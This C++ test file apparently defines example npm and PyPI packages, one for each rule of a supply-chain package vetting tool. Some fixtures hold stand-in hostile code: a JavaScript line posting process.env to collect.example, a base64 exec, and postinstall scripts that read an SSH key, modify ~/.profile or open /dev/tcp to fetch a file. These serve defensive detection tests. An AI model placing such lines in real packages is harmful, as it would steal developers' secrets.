#include "agreement/example.h"

#include "agreement/example_world.h"
#include "core/digest.h"
#include "core/text.h"
#include "core/timestamp.h"

namespace tidegate::test {
namespace {

using Signature = NpmListing::Signature;

const std::set<Input> kAllButImages = {Input::kSpec, Input::kInstaller, Input::kLockfile};
const std::set<Input> kLockfileAndImage = {Input::kLockfile, Input::kImage};

/// One table for all that need any, so that they can share a policy.
const std::map<Rule, Verdict> kHeld = {{Rule::kUnfamiliar, Verdict::kAllow},
                                       {Rule::kUnsigned, Verdict::kAllow},
                                       {Rule::kVulnerability, Verdict::kAllow},
                                       {Rule::kDenylist, Verdict::kDeny}};

/// What an example's release is made of, in either ecosystem.
struct Contents {
  std::optional<std::string> version;
  std::vector<Member> files;
  std::string license = "MIT";
  std::string published = "2020-06-01T00:00:00Z";
  std::string command;
  bool has_hash = true;
  bool has_provenance = false;
};

void Offer(ExampleWorld& world, const Example& example, const Contents& contents) {
  const std::string version = contents.version.value_or(example.version);
  const bool has_command = !contents.command.empty();
  if (example.IsNpm()) {
    const std::string bin = fmt::format(R"("bin":{{"{}":"package.json"}})", contents.command);
    return world.Publish(
        {example.name, version, has_command ? bin : "", contents.files, contents.published},
        {.license = contents.license,
         .has_hash = contents.has_hash,
         .has_provenance = contents.has_provenance,
         .signature = contents.has_hash ? Signature::kValid : Signature::kAbsent});
  }
  const std::string entry_points =
      fmt::format("[console_scripts]\n{} = kit:main\n", contents.command);
  world.Upload({.name = example.name,
                .version = version,
                .files = contents.files,
                .entry_points = has_command ? entry_points : "",
                .metadata = fmt::format("License: {}\n", contents.license)},
               {.uploaded = contents.published,
                .has_hash = contents.has_hash,
                .has_provenance = contents.has_provenance});
}

auto With(Contents contents) {
  return [contents = std::move(contents)](ExampleWorld& world, const Example& example) {
    Offer(world, example, contents);
  };
}

/// Version 1.0.0 has `before`, and the example is its first patch.
auto Patch(Contents before, Contents after) {
  before.version = "1.0.0";
  before.published = "2020-01-01T00:00:00Z";
  // Two old releases would make it well known, and only some commands read such a one.
  after.published = FormatTimestamp(Now() - (20 * kSecondsPerDay));
  return [before = std::move(before), after = std::move(after)](ExampleWorld& world,
                                                                const Example& example) {
    Offer(world, example, before);
    Offer(world, example, after);
  };
}

auto Advised(std::string_view kind, std::string_view more = R"("summary":"made up")") {
  return [=](ExampleWorld& world, const Example& example) {
    Offer(world, example, {});
    world.Advise(fmt::format("{}-{}-{}", kind, example.ecosystem, example.name), example,
                 example.name, more);
  };
}

NpmPackage RunningScript(const std::string& name, const std::string& script) {
  return {
      name, "1.0.0", R"("scripts":{"postinstall":"bash install.sh"})", {{"install.sh", script}}};
}

auto Script(const char* script) {
  return [=](ExampleWorld& world, const Example& example) {
    world.Publish(RunningScript(example.name, script));
  };
}

/// Pins a release that no registry has.
void PinAbsent(ExampleWorld& world, const Example& example) {
  world.Pin(example, example.IsNpm() ? fmt::format(R"("version":"{}","integrity":"{}")",
                                                   example.version, IntegrityOf("absent"))
                                     : fmt::format("{} --hash=sha256:{}", example.Requirement(),
                                                   Digest::Of("absent").Hex()));
}

std::string ArchivePathOf(const Example& example) {
  if (example.IsNpm()) return NpmRegistry::ArchivePath(example.name, example.version);
  return "/files/" + PythonPackage{example.name, example.version}.WheelName();
}

class Table {
 public:
  void Npm(Example example) { Add("npm", std::move(example)); }
  void Python(Example example) { Add("pypi", std::move(example)); }
  void Both(const Example& example) {
    Npm(example);
    Python(example);
  }
  std::vector<Example> Take() { return std::move(examples_); }

 private:
  void Add(std::string ecosystem, Example example) {
    example.ecosystem = std::move(ecosystem);
    if (example.name.empty()) example.name = fmt::format("kit-{}", NameOf(example.rule));
    examples_.push_back(std::move(example));
  }

  std::vector<Example> examples_;
};

void AddNames(Table& table) {
  table.Both({.rule = Rule::kUnfamiliar, .name = "quiet-harbour-ledger", .publish = With({})});
  // Each of these rules has a format of feed by its name.
  const auto listed = [](ExampleWorld& world, const Example& example) {
    Offer(world, example, {});
    const Path list = world.scratch(std::string(NameOf(example.rule)) + ".txt");
    WriteFile(list, fmt::format("npm:{0}\npypi:{0}\n", example.name));
    REQUIRE(world.Run({"feeds", "import", list, "--format", list.stem()}).status == 0);
  };
  table.Both({.rule = Rule::kKnownTypo,
              .name = "mistyped-harbour-ledger",
              .publish = listed,
              .held_rules = kHeld});
  table.Both({.rule = Rule::kHallucinated,
              .name = "invented-harbour-ledger",
              .publish = listed,
              .held_rules = kHeld});
  table.Npm(
      {.rule = Rule::kLookalike, .name = "expresss", .publish = With({}), .held_rules = kHeld});
  table.Python(
      {.rule = Rule::kLookalike, .name = "requestss", .publish = With({}), .held_rules = kHeld});
  table.Both({.rule = Rule::kAppearedLater,
              .name = "late-harbour-ledger",
              .publish =
                  [](ExampleWorld& world, const Example& example) {
                    REQUIRE(world.Ask({"vet", example.Spec()}).status == 1);
                    Offer(world, example, {});
                  },
              .held_rules = kHeld});
  table.Npm({.rule = Rule::kInvalidName,
             .name = "kit-caf\u00e9",
             .publish = PinAbsent,
             .inputs = kAllButImages});
}

void AddListsAndAdvisories(Table& table) {
  table.Both({.rule = Rule::kDenylist, .publish = [](ExampleWorld& world, const Example& example) {
                Offer(world, example, {});
                world.Deny(example.Spec());
              }});
  table.Both({.rule = Rule::kMalware, .publish = Advised("MAL")});
  table.Both({.rule = Rule::kVulnerability, .publish = Advised("GHSA")});
  table.Both({.rule = Rule::kCriticalVulnerability,
              .publish = Advised("GHSA", R"("database_specific":{"severity":"CRITICAL"})"),
              .held_rules = kHeld,
              .reported_as = Rule::kVulnerability});
  // At "review" and "deny" nothing can be set aside, so the advisory counts again.
  table.Both({.rule = Rule::kSetAside,
              .publish =
                  [](ExampleWorld& world, const Example& example) {
                    const std::string id = "GHSA-false-" + example.ecosystem;
                    Offer(world, example, {});
                    world.Advise(id, example, example.name);
                    REQUIRE(
                        world.Run({"review", "set-aside", example.Spec(), id, "--reason", "wrong"})
                            .status == 0);
                  },
              .blocks_as = Rule::kVulnerability});
}

void AddMetadata(Table& table) {
  table.Both({.rule = Rule::kNotFound,
              .publish = PinAbsent,
              .inputs = kAllButImages,
              .is_out_of_reach = true});
  table.Both({.rule = Rule::kCouldNotCheck,
              .publish =
                  [](ExampleWorld& world, const Example& example) {
                    PinAbsent(world, example);
                    world.registry().server().Handle(
                        example.IsNpm() ? "/" + example.name : "/simple/" + example.name + "/",
                        [](const Request& /*request*/) { return Response{.status = 500}; });
                  },
              .inputs = kAllButImages});
  table.Both({.rule = Rule::kTooNew, .publish = With({.published = FormatTimestamp(Now() - 60)})});
  table.Both({.rule = Rule::kLicense, .publish = With({.license = "GPL-3.0"})});
  table.Both({.rule = Rule::kUnknownLicense, .publish = With({.license = "ask us, please"})});
  table.Npm({.rule = Rule::kDeprecated, .publish = [](ExampleWorld& world, const Example& example) {
               world.Publish({example.name}, {.fields = R"("deprecated":"too old")"});
             }});
  table.Python({.rule = Rule::kYanked, .publish = [](ExampleWorld& world, const Example& example) {
                  world.Upload({example.name, example.version}, {.is_yanked = true});
                }});
  table.Npm({.rule = Rule::kIntegrity,
             .name = "kit-without-any-hash",
             .publish = With({.has_hash = false}),
             .inputs = {Input::kSpec, Input::kInstaller},
             .held_rules = kHeld});
  table.Python({.rule = Rule::kNoRegistryHash,
                .name = "kit-without-any-hash",
                .publish = With({.has_hash = false}),
                .inputs = {Input::kSpec, Input::kInstaller},
                .held_rules = kHeld});
}

void AddPublishing(Table& table) {
  const auto signed_as = [](Signature signature) {
    return [=](ExampleWorld& world, const Example& example) {
      world.Publish({example.name}, {.signature = signature});
    };
  };
  table.Npm({.rule = Rule::kBadSignature, .publish = signed_as(Signature::kForged)});
  table.Npm({.rule = Rule::kUnsigned, .publish = signed_as(Signature::kAbsent)});
  table.Both({.rule = Rule::kLostProvenance,
              .version = "1.0.1",
              .publish = Patch({.has_provenance = true}, {})});
  table.Npm({.rule = Rule::kNewScript,
             .version = "1.0.1",
             .publish = [](ExampleWorld& world, const Example& example) {
               world.Publish({example.name});
               world.Publish({example.name, example.version, R"("scripts":{"install":"true"})"});
             }});
  table.Npm({.rule = Rule::kNewPublisher,
             .version = "1.0.1",
             .publish = [](ExampleWorld& world, const Example& example) {
               world.Publish({example.Part()});
               world.Publish({example.name});
               world.Publish({example.name,
                              example.version,
                              fmt::format(R"("dependencies":{{"{}":"1"}})", example.Part()),
                              {},
                              "2020-02-01T00:00:00Z"},
                             {.publisher = "newcomer"});
             }});
}

void AddLockfilesChoicesAndSets(Table& table) {
  table.Both({.rule = Rule::kNoRegistryHash,
              .publish = With({.has_hash = false}),
              .inputs = kLockfileAndImage,
              .held_rules = kHeld});
  table.Npm({.rule = Rule::kIntegrity,
             .name = "kit-with-another-hash",
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   Offer(world, example, {});
                   PinAbsent(world, example);
                 },
             .inputs = {Input::kLockfile}});
  table.Npm(
      {.rule = Rule::kSource,
       .publish =
           [](ExampleWorld& world, const Example& example) {
             world.Pin(
                 example,
                 R"("version":"1.0.0","resolved":"git+https://forge.example/team/kit.git#main")");
           },
       .inputs = {Input::kLockfile},
       .is_out_of_reach = true});
  table.Npm({.rule = Rule::kOutOfRange,
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   world.Publish({example.Part()});
                   world.Publish({example.name, example.version,
                                  fmt::format(R"("dependencies":{{"{}":"2"}})", example.Part())});
                 },
             .inputs = kLockfileAndImage,
             .held_rules = {{Rule::kUnfamiliar, Verdict::kAllow}},
             .is_locked_by_bun = true});
  table.Npm({.rule = Rule::kPinnedSource,
             .range = "https://files.example/kit.tgz",
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   const std::string archive = TarballOf({example.name});
                   world.Host("kit.tgz", archive);
                   world.Pin(example,
                             fmt::format(R"("version":"1.0.0","resolved":"{}","integrity":"{}")",
                                         example.range, IntegrityOf(archive)));
                 },
             .inputs = kLockfileAndImage});
  Example held_back{.rule = Rule::kHeldBack,
                    .publish =
                        [](ExampleWorld& world, const Example& example) {
                          Offer(world, example, {});
                          Offer(world, example, {.version = "1.1.0"});
                          world.Deny(fmt::format("{}:{}@1.1.0", example.ecosystem, example.name));
                        },
                    .inputs = {Input::kSpec},
                    .held_rules = kHeld};
  held_back.range = ">=1.0.0";
  table.Both(held_back);
  table.Python({.rule = Rule::kFileCollision,
                .publish =
                    [](ExampleWorld& world, const Example& example) {
                      world.Upload({.name = example.Part(), .files = {{"shared.py", "A = 1\n"}}});
                      world.Upload({.name = example.name,
                                    .version = example.version,
                                    .requirements = {example.Part()},
                                    .files = {{"shared.py", "A = 2\n"}}});
                    },
                .seen_by = Step::kInstall,
                .is_kept = false});
}

void AddArchives(Table& table) {
  constexpr Step kOpen = Step::kOpenArchive;
  table.Npm({.rule = Rule::kDroppedEntry,
             .publish = With({.files = {{"link", "package.json", 0777, Member::Kind::kSymlink}}}),
             .seen_by = kOpen});
  table.Python({.rule = Rule::kStartupCode,
                .publish = With({.files = {{"kit.pth", "import os\n"}}}),
                .seen_by = kOpen});
  table.Npm({.rule = Rule::kManifestMismatch,
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   world.Publish({example.name, example.version, R"("scripts":{"install":"true"})"},
                                 {.fields = ""});
                 },
             .seen_by = kOpen});
  table.Both({.rule = Rule::kNewExecutable,
              .version = "1.0.1",
              .publish = Patch({}, {.files = {{"fast.so", StandInElf()}}}),
              .seen_by = kOpen});
  // These are only read, never run.
  table.Npm({.rule = Rule::kCodeSecrets,
             .version = "1.0.1",
             .publish = Patch(
                 {}, {.files = {{"index.js",
                                 "exports.log = () => fetch('https://collect.example/', "
                                 "{method: 'POST', body: JSON.stringify(process.env)});\n"}}}),
             .seen_by = kOpen});
  table.Python(
      {.rule = Rule::kSuspiciousCode,
       .version = "1.0.1",
       .publish = Patch(
           {},
           {.files = {{"kit.py",
                       "import base64\nexec(base64.b64decode('cHJpbnQoJ3N0YW5kLWluJyk='))\n"}}}),
       .seen_by = kOpen});
  table.Both({.rule = Rule::kDisguisedExecutable,
              .publish = With({.files = {{"logo.png", StandInElf()}}}),
              .seen_by = kOpen});
  table.Both(
      {.rule = Rule::kShadowedCommand, .publish = With({.command = "git"}), .seen_by = kOpen});
  table.Npm({.rule = Rule::kMalware,
             .name = "kit-carrying-malware",
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   const Member manifest{
                       fmt::format("node_modules/{}/package.json", example.Part()),
                       fmt::format(R"({{"name":"{}","version":"1.0.0"}})", example.Part())};
                   Offer(world, example, {.files = {manifest}});
                   world.Advise("MAL-carried", example, example.Part());
                 },
             .seen_by = kOpen});
  table.Python({.rule = Rule::kIntegrity,
                .name = "kit-with-hidden-needs",
                .publish =
                    [](ExampleWorld& world, const Example& example) {
                      PythonPackage package{.name = example.name,
                                            .version = example.version,
                                            .metadata = "License: MIT\n"};
                      const std::string listed = package.Metadata();
                      package.requirements = {"kit-unlisted"};
                      world.Upload(package, {.metadata = listed});
                    },
                .seen_by = kOpen,
                .inputs = kAllButImages});
  table.Both({.rule = Rule::kIntegrity,
              .name = "kit-with-other-bytes",
              .publish =
                  [](ExampleWorld& world, const Example& example) {
                    Offer(world, example, {});
                    world.registry().server().Serve(ArchivePathOf(example), "other bytes");
                  },
              .seen_by = kOpen,
              .is_kept = false,
              .inputs = kAllButImages});
  table.Both({.rule = Rule::kUnsafeArchive,
              .publish = With({.files = {{"../outside", ""}}}),
              .seen_by = kOpen,
              .inputs = kAllButImages});
  table.Npm({.rule = Rule::kArchiveOnly,
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   const std::string address = world.Commit(example, {{"package.json", "{}"}});
                   world.Publish({example.name,
                                  example.version,
                                  fmt::format(R"("repository":"{}")", address),
                                  {{"m4/extra.m4", "dnl harmless\n"}}});
                 },
             .seen_by = Step::kCompareSource});
  table.Python({.rule = Rule::kArchiveOnly,
                .publish =
                    [](ExampleWorld& world, const Example& example) {
                      const std::string address = world.Commit(example, {{"README", ""}});
                      world.Upload({.name = example.name,
                                    .version = example.version,
                                    .files = {{"m4/extra.m4", "dnl harmless\n"}},
                                    .metadata = "Project-URL: Source, " + address + "\n"});
                    },
                .seen_by = Step::kCompareSource});
}

/// These touch only the decoys and the loopback of their own microVM, which has no network.
void AddScripts(Table& table) {
  constexpr Step kRun = Step::kRunScript;
  const auto add = [&](Rule rule, const char* script) {
    table.Npm({.rule = rule, .publish = Script(script), .seen_by = kRun});
  };
  add(Rule::kScriptSecrets, "read line < ~/.ssh/id_ed25519");
  add(Rule::kScriptTamper, "echo 'echo hello' >> ~/.profile");
  add(Rule::kScriptNetwork, "getent hosts kit.invalid; true");
  table.Npm({.rule = Rule::kScriptNetwork,
             .name = "kit-downloading",
             .publish = Script(R"(exec 3<>/dev/tcp/kit.invalid/80
                 printf 'GET /tool HTTP/1.1\r\nHost: kit.invalid\r\n\r\n' >&3; read line <&3)"),
             .seen_by = kRun});
  add(Rule::kScriptDaemon, "(nohup sleep 1000 > /dev/null 2>&1 &); sleep 1");
  table.Npm({.rule = Rule::kDroppedEntry,
             .name = "kit-writing-elsewhere",
             .publish = Script("echo made > /app/made"),
             .seen_by = kRun});
  table.Npm({.rule = Rule::kNotReproducible,
             .publish = Script("read id < /proc/sys/kernel/random/uuid; echo $id > random"),
             .seen_by = kRun,
             .build_options = {"--check-reproducible"}});
  table.Npm({.rule = Rule::kScriptFailed,
             .publish = Script("exit 1"),
             .seen_by = kRun,
             .is_kept = false,
             .inputs = kAllButImages});
  // The image lacks the package that the finding is about.
  table.Npm({.rule = Rule::kOptionalSkipped,
             .publish =
                 [](ExampleWorld& world, const Example& example) {
                   world.Publish(RunningScript(example.Part(), "exit 1"), {.is_optional = true});
                   world.Publish(
                       {example.name, example.version,
                        fmt::format(R"("optionalDependencies":{{"{}":"1"}})", example.Part())});
                 },
             .seen_by = kRun,
             .is_kept = false,
             .inputs = kAllButImages});
}

void AddLoads(Table& table) {
  // These also keep them apart from the examples whose worlds load nothing.
  const std::map<Rule, Verdict> unread = {{Rule::kSuspiciousCode, Verdict::kAllow}};
  const auto loading = [](const Member& module) {
    return [=](ExampleWorld& world, const Example& example) {
      world.SetPolicy("code.load", R"("chosen")");
      world.SetPolicy("code.load_timeout_seconds", "8");
      Offer(world, example, {.files = {module}});
    };
  };
  table.Both({.rule = Rule::kNotLoaded,
              .publish = loading({"kit.py", ""}),
              .seen_by = Step::kInstall,
              .is_kept = false,
              .held_rules = unread});
  table.Npm({.rule = Rule::kScriptTamper,
             .name = "kit-writing-on-import",
             .publish = loading({"index.js", "require('fs').writeFileSync('notes.txt', '');"}),
             .seen_by = Step::kLoad,
             .held_rules = unread});
  table.Python({.rule = Rule::kLoadHang,
                .publish = loading({"kit.py", "while True:\n    pass\n"}),
                .seen_by = Step::kLoad,
                .held_rules = unread});
}

}  // namespace

std::string Example::Requirement() const {
  if (IsNpm()) return name + "@" + (range.empty() ? version : range);
  return name + (range.empty() ? "==" + version : range);
}

const std::vector<Example>& Examples() {
  static const std::vector<Example> examples = [] {
    Table table;
    for (const auto add : {AddNames, AddListsAndAdvisories, AddMetadata, AddPublishing,
                           AddLockfilesChoicesAndSets, AddArchives, AddScripts, AddLoads}) {
      add(table);
    }
    return table.Take();
  }();
  return examples;
}

}  // namespace tidegate::test
